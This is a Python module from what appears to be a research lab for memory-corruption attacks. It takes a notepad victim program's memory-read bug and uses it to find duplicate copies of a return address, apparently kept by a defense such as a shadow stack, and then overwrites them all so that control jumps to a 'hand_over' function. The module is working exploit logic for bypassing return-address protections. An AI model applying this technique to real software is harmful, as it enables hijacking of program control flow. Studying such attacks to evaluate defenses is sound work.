"""Finds second copies of the notepad's return address, knowing nothing of who made them.

Each word of writable memory that could be an address is tried in each way that could lead to a
copy. Most tries read unmapped memory, which ends the program, so they are made on the attacker's
own copy. The ones that work are trails, and can be followed in the target without a guess.
"""

from collections.abc import Iterable, Iterator, Sequence
from contextlib import suppress
from dataclasses import dataclass
from enum import Enum
from typing import NamedTuple, Self

from rewritelab.attacks import stack_steps
from rewritelab.attacks.model import Attacker, Channel
from rewritelab.attacks.survey import PAGE_SIZE, WORD, Layout
from rewritelab.attacks.victims.notepad import Notepad

_ADDRESSES = range(1 << 32, 1 << 48, WORD.size)
_NEAR = 1 << 15
"""How far from its guess it looks, since a defense may add a constant to the stack pointer."""
_HALF = 1 << 32
_STALE_STACK = 4096
"""How far below the draft it looks for what earlier calls left."""


class Way(Enum):
    ITSELF = "is one"
    POINTER = "points into the page of one"
    BASE = "leads to one, plus the low 32 bits of the stack pointer"
    OFFSET = "leads to one, plus the stack pointer"


class Trail(NamedTuple):
    in_image: bool
    place: int
    """Of a word, from the image's base or else from the draft."""
    way: Way

    def __str__(self) -> str:
        origin = "base" if self.in_image else "draft"
        return f"the word at {origin}{self.place:+#x} {self.way.value}"


@dataclass(frozen=True)
class Process:
    """A notepad within `edit`, seen through its read bug."""

    notepad: Notepad
    layout: Layout
    draft: int

    @classmethod
    def enter(cls, channel: Channel, layout: Layout) -> Self:
        notepad = Notepad(channel)
        notepad.edit()
        slots = (layout.return_slot, layout.anchor_slot)
        return_address, anchor = (WORD.unpack(notepad.read(at, WORD.size))[0] for at in slots)
        return cls(notepad, layout.given(return_address), anchor - layout.anchor)

    @property
    def return_address(self) -> int:
        return self.layout.base + self.layout.return_site

    def guesses(self) -> Iterator[Trail]:
        """From the image's writable segments and the stack. A value is tried only once."""
        segments = (segment for segment in self.layout.elf.segments if segment.writable)
        areas = [(True, each.address, each.address + each.size) for each in segments]
        seen = {0}
        for in_image, start, end in [*areas, (False, -_STALE_STACK, self.layout.anchor_slot)]:
            origin = self._origin(in_image)
            for address, word in self._words(range(origin + start, origin + end)):
                if in_image and word == self.return_address:
                    yield Trail(in_image, address - origin, Way.ITSELF)
                elif word not in seen:
                    seen.add(word)
                    ways = (way for way in Way if self._areas(word, way))
                    yield from (Trail(in_image, address - origin, way) for way in ways)

    def follow(self, trail: Trail) -> list[int]:
        """The copies that it leads to, as distances from the draft."""
        address = self._origin(trail.in_image) + trail.place
        areas = [range(address, address + WORD.size)]
        if trail.way is not Way.ITSELF:
            [(_, word)] = self._words(areas[0])
            areas = self._areas(word, trail.way)
        wanted = self.return_address
        return [at - self.draft for area in areas for at, w in self._words(area) if w == wanted]

    def _areas(self, word: int, way: Way) -> list[range]:
        """Where a copy would be. Empty if the word cannot be meant that way."""
        if way is Way.ITSELF or self._is_known(word):
            return []
        slot = self.draft + self.layout.return_slot
        if way is Way.OFFSET:
            middle = (word + slot) % (1 << 64)
            plausible = middle in _ADDRESSES and not self._is_known(middle)
            return [range(middle - _NEAR, middle + _NEAR)] if plausible else []
        if word not in _ADDRESSES:
            return []
        if way is Way.POINTER:
            return [range(page := word - word % PAGE_SIZE, page + PAGE_SIZE)]
        start = (slot - _NEAR) % _HALF
        end = start + 2 * _NEAR  # what lies beyond 32 bits wraps around
        return [range(word + start, word + min(end, _HALF)), range(word, word + end - _HALF)]

    def _is_known(self, address: int) -> bool:
        return self.layout.holds(address) or self.layout.is_on_stack(address)

    def _origin(self, in_image: bool) -> int:
        return self.layout.base if in_image else self.draft

    def _words(self, area: range) -> Iterable[tuple[int, int]]:
        """The aligned ones, with their addresses."""
        addresses = range(
            area.start + -area.start % WORD.size, area.stop - WORD.size + 1, WORD.size
        )
        if not addresses:
            return []
        data = self.notepad.read(addresses.start - self.draft, len(addresses) * WORD.size)
        return zip(addresses, memoryview(data).cast("Q"), strict=True)


def find_trails(attacker: Attacker, layout: Layout) -> list[Trail]:
    with attacker.run_copy() as channel:
        guesses = list(Process.enter(channel, layout).guesses())
    trails, untried = [], guesses[::-1]
    while untried:
        with attacker.run_copy() as channel:
            copy = Process.enter(channel, layout)
            with suppress(EOFError):
                while untried:
                    if copy.follow(guess := untried.pop()):
                        trails.append(guess)
    attacker.did(
        "look for a second copy",
        f"of {len(guesses)} guesses from the writable memory of its own copy, "
        f"{len(trails) or 'none'} led to a second copy of the return address",
        tuple(map(str, trails)),
    )
    return trails


def fixed_slots(attacker: Attacker, layout: Layout, trails: Sequence[Trail]) -> list[int]:
    """The copies that are as far from the draft in one run as in another."""
    if not trails:
        return []
    first, second = (_slots(attacker, layout, trails) for _ in range(2))
    fixed = sorted(first & second)
    attacker.did(
        "compare two runs",
        f"a copy lies at offset {', '.join(map(str, fixed))} in both"
        if fixed
        else "the copy's distance from the draft differs, so only a leak could tell the target's",
    )
    return fixed


def _slots(attacker: Attacker, layout: Layout, trails: Sequence[Trail]) -> set[int]:
    with attacker.run_copy() as channel:
        copy = Process.enter(channel, layout)
        return {slot for trail in trails for slot in copy.follow(trail)}


def forge(attacker: Attacker, target: Notepad, layout: Layout, copies: Sequence[int]) -> None:
    """Puts the address of hand_over in place of the return address, and of each copy."""
    change = stack_steps.return_to(layout, layout.address("hand_over"))
    changes = [change, *(change._replace(slot=slot) for slot in copies)]
    stack_steps.write(attacker, target, "replace the return address", changes)
